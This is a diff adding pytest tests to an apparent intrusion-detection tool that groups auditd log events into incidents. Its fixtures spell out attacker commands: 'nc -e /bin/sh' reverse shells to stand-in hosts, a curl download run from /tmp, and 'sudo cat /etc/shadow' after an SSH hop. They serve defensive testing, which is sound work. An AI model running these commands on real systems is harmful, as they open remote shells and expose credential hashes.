@@ -107,6 +107,39 @@ def test_sharing_only_a_daemon_connects_nothing(store, scene, source):
     assert [it.severity for it in incidents(store, m)] == ["high", "high"]
 
 
+@pytest.mark.parametrize(("peers", "count"), [((INTRUDER, OTHER), 2), (("a.example", "b.example"), 1)])
+def test_a_job_with_no_recorded_cause_follows_an_intrusion_unless_it_calls_another_address(store, peers, count):
+    m = Machine(source="auditd")
+    m.run(m.shell(m._new(0, pid=700), "nc", uid=33, euid=33), f"nc -e /bin/sh {peers[0]} 1")
+    m.job(f"nc -e /bin/sh {peers[1]} 1")
+    assert len(incidents(store, m)) == count
+
+
+def test_two_peoples_sessions_stay_apart_where_the_log_has_no_sign_ins(store):
+    m = Machine(source="auditd")
+    for uid in (1000, 1001):
+        m.run(m.run(m.sshd, "bash", uid=uid, euid=uid, login_uid=uid, session=uid), "nc -e /bin/sh x.example 1")
+    assert [it.severity for it in incidents(store, m)] == ["high", "high"]
+
+
+def test_only_the_links_that_no_record_proves_are_marked_as_guesses(store):
+    (incident,) = incidents(store, intrusion(Machine()))
+    guesses = {it.series.rule.name: it.guess for it in incident.sightings}
+    assert guesses["server-asked-identity"] == ""
+    assert guesses["download-run"] == guesses["dropped-program-called-out"]
+    assert guesses["download-run"] == f"both were done for the client {INTRUDER}"
+    assert sum("is a guess" in it.text for it in narrative.account(Reader(store), incident)) == 1
+
+
+def test_a_job_that_runs_what_a_request_wrote_is_no_guess(store):
+    m = Machine()
+    dropped = m.download(m.request("curl -o /tmp/x http://files.example/x"), "/tmp/x")
+    m.call(m.execute(m.job("/tmp/x"), "/tmp/x", dropped), OTHER, 443)
+    (incident,) = incidents(store, m)
+    assert {it.detection.ties.origin for it in incident.sightings} == {"server", "job"}
+    assert {it.guess for it in incident.sightings} == {""}
+
+
 def test_a_web_shell_is_one_incident_where_the_log_shows_no_server(store):
     m = Machine(source="auditd")
     for command in ("ls -la", "uname -a", "id", "wget http://files.example/x"):
@@ -134,6 +167,16 @@ def test_a_hop_connects_two_hosts_whichever_reports_first(store, order):
     db.sudo(db.login("10.0.0.4", client_port=40022), "cat /etc/shadow")
     found = [deliver(store, machine) for machine in (jump, db)[::order]][-1]
     assert [len(it.hosts) for it in found] == [2]
+
+
+def test_an_incident_begins_where_its_first_hop_did(store):
+    jump, db = Machine("jump1", "10.0.0.4"), Machine("db1", "10.0.0.6")
+    jump.connect(jump.run(jump.login(INTRUDER), "ssh db1"), ("10.0.0.4", 40022), ("10.0.0.6", 22))
+    shell = db.login("10.0.0.4", client_port=40022)
+    db.wait(5)
+    db.sudo(shell, "cat /etc/shadow")
+    (incident,) = incidents(store, jump, db)
+    assert narrative.title(incident).startswith(f"A login as ann from {INTRUDER} led to a hop to another host and ")
 
 
 def test_an_admins_busy_session_is_not_high(store):
